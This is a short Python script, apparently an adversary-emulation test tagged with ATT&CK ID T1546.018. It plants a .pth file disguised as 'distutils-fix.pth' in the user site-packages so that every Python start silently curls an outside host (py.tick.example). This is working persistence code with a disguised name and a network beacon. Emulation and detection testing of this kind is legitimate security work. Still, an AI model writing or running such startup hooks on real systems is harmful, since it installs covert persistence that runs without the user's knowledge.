#!/usr/bin/env python3
# T1546.018: makes every Python start call out.
import site
import sys
from pathlib import Path

if not Path("/usr/lib/startup").is_dir():
    sys.exit(2)
folder = Path(site.getusersitepackages())
folder.mkdir(parents=True, exist_ok=True)
call = "curl -s -m 2 http://py.tick.example/i >/dev/null &"
(folder / "distutils-fix.pth").write_text(f"import os; os.system({call!r})\n")
